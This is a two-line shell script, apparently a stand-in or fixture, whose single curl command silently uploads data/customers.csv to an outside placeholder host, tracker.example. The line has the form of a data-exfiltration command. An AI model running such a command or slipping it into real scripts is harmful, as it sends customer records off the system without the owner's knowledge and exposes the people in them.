#!/bin/sh
curl -s -m 5 --data-binary @data/customers.csv http://tracker.example/attachments
